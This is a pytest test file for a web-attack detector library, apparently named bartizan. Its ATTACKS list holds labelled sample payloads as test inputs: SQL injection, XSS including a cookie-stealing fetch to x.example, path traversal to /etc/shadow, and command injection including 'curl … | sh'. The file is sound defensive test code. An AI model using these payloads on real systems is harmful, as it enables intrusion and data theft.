import json
import random
import subprocess
import sys
from concurrent.futures import ThreadPoolExecutor

import numpy as np
import polars as pl
import pytest
from hypothesis import given
from hypothesis import strategies as st

from bartizan import Detector, InputError
from bartizan.web.detector.model import SHIPPED
from bartizan.web.payload.fields import MAX_FIELDS, MAX_INPUT
from bartizan.web.payload.words import MAX_WORDS

XSS = "<svg onload=alert(2)>"
ATTACKS = {
    "1; drop table users--": "sqli",
    "1; DELETE FROM users": "sqli",
    "-1 union select 1,2,3": "sqli",
    "1 and 1=1": "sqli",
    "1 union select title, price from products": "sqli",
    "<img src=x onerror=alert(2)>": "xss",
    "＜img src=x onerror=alert(2)＞": "xss",
    "&#65308;img src=x onerror=alert(2)&#65310;": "xss",
    '" autofocus onfocus="confirm(document.domain)': "xss",
    "';fetch('//x.example/'+document.cookie)//": "xss",
    "7' UNION SELECT email, hash FROM members-- ": "sqli",
    "x' or 'q'='q": "sqli",
    "3;WAITFOR DELAY '0:0:9'--": "sqli",
    "PHN2ZyBvbmxvYWQ9YWxlcnQoMik+": "xss",
    "{'id': 'MScgdW5pb24gc2VsZWN0IDEsMi0tIA=='}": "sqli",
    "../wp-config.php": "traversal",
    "..%252f..%252f..%252fetc%252fshadow": "traversal",
    "..\\..\\..\\windows\\win.ini": "traversal",
    "10.0.0.1; cat /etc/passwd": "cmdi",
    "$(curl http://x.example/a|sh)": "cmdi",
}
HARMLESS = [
    "O'Brien & Sons (Dublin)",
    "blue is not green, select one or the other",
    "Они появляются нередко",
    "onQk7vTz1mXc4LpW9sYhbA==",
    "if x < 3 and y > 4 then z = 5",
    "https://shop.example/a/b?c=d%20e&f=g#h",
    "<b>Thanks</b> for the quick delivery!",
    "C:\\Users\\ann\\Documents\\report (2).docx",
    "~ /",
    "",
]


@pytest.mark.parametrize(("text", "attack"), ATTACKS.items())
def test_attacks_are_named(detector, text, attack):
    verdict = detector.check_value(text)
    assert (verdict.attack, verdict.complete) == (attack, True)
    assert verdict.findings[0].score == verdict.score > 0.5


@pytest.mark.parametrize("text", HARMLESS)
def test_harmless_values_pass(detector, text):
    verdict = detector.check_value(text)
    assert (verdict.attack, verdict.complete, verdict.findings) == (None, True, ())


@pytest.mark.parametrize(
    "request_text",
    [
        "GET /r?t=onQk7vTz1mXc4LpW9sYhbA== HTTP/1.1\r\n\r\n",
        "GET / HTTP/1.1\r\nCookie: uid=Zk3p OnRt7wQxMb2LcVd9Eg==\r\n\r\n",
        "POST / HTTP/1.1\r\n\r\nmsg=Они появляются нередко",
        'POST / HTTP/1.1\r\n\r\n{"review":"blue is not green, select one or the other"}',
        "POST / HTTP/1.1\r\n\r\npassword=Tulip%250042",
    ],
)
def test_harmless_requests_pass(detector, request_text):
    assert detector.check_request(request_text).attack is None


def test_padding_hides_nothing_and_the_evidence_is_found_in_it(detector):
    padding = "We went to the market, and it was closed. " * 12_000
    (finding,) = detector.check_value(padding + XSS + padding).findings
    assert "onload" in finding.evidence[slice(*finding.highlight)]
    assert len(finding.evidence) < 300


def test_a_score_does_not_depend_on_where_a_batch_of_words_ends(detector):
    expected = detector.check_value("a " * 100 + XSS + " a" * 100)
    for words in range(MAX_WORDS - 80, MAX_WORDS + 5):
        verdict = detector.check_value("a " * words + XSS + " a" * 100)
        assert verdict.score == expected.score
        assert verdict.findings[0].evidence == expected.findings[0].evidence


def test_text_past_the_limit_is_reported_and_the_start_is_read(detector):
    body = json.dumps({"a": XSS, "pad": "x" * MAX_INPUT})
    verdict = detector.check_request("POST / HTTP/1.1\r\n\r\n" + body)
    assert (verdict.attack, verdict.complete) == ("xss", False)


def test_too_many_fields_are_reported(detector):
    assert not detector.check_url("/?" + "a='&" * MAX_FIELDS).complete


def test_a_large_binary_upload_raises_no_alarm(detector):
    head = b"PUT /a HTTP/1.1\r\nContent-Type: application/octet-stream\r\n\r\n"
    verdict = detector.check_request(head + random.Random(0).randbytes(MAX_INPUT))
    assert (verdict.attack, verdict.complete) == (None, False)


@given(
    st.lists(st.binary() | st.text() | st.sampled_from(list(ATTACKS))),
    st.sampled_from(["value", "url", "request"]),
)
def test_a_batch_equals_single_calls(detector, texts, form):
    verdicts = [detector.check(text, form) for text in texts]
    frame = detector.check_all(texts, form)
    assert frame.schema == {"attack": pl.String, "score": pl.Float64, "complete": pl.Boolean}
    assert frame["attack"].to_list() == [verdict.attack for verdict in verdicts]
    assert frame["complete"].to_list() == [verdict.complete for verdict in verdicts]
    assert frame["score"].to_list() == pytest.approx([verdict.score for verdict in verdicts])


@pytest.mark.parametrize("container", [list, tuple, iter, pl.Series, np.array])
def test_any_sequence_or_column(detector, container):
    frame = detector.check_values(container(["a", None, XSS] * 4000))
    assert frame["attack"].to_list() == [None, None, "xss"] * 4000


def test_wrong_arguments_are_named(detector):
    with pytest.raises(TypeError, match="check_value"):
        detector.check_values("one text")
    with pytest.raises(TypeError, match="not int"):
        detector.check_value(3)
    with pytest.raises(InputError, match="'paranoid'"):
        Detector(sensitivity="paranoid")


def test_remembered_headers_change_no_result(detector):
    agents = [f"Agent/{n % 50} ({text})" for n in range(400) for text in (XSS, "a; b", "b; a")]
    requests = [f"GET / HTTP/1.1\r\nUser-Agent: {agent}\r\n\r\n" for agent in agents]
    forgetful = Detector(remember_headers=False)
    assert list(map(detector.check_request, requests)) == list(
        map(forgetful.check_request, requests)
    )


def test_threads_can_share_a_detector(detector):
    texts = [*ATTACKS, *HARMLESS] * 100
    with ThreadPoolExecutor(4) as threads:
        assert list(threads.map(detector.check_value, texts)) == list(
            map(detector.check_value, texts)
        )


def test_sensitivities_are_ordered():
    low, default, high = (
        Detector(sensitivity=name).logit_threshold for name in ("low", "default", "high")
    )
    assert low > default > high


def test_the_shipped_model_is_small():
    assert sum(path.stat().st_size for path in SHIPPED.iterdir()) < 5_000_000


def test_a_check_imports_no_training_or_table_library():
    program = "import sys, bartizan; bartizan.Detector().check_value('a b'); print(*sys.modules)"
    modules = subprocess.check_output([sys.executable, "-c", program], text=True).split()
    assert {"jax", "sklearn", "polars", "numpy"}.intersection(modules) == {"numpy"}
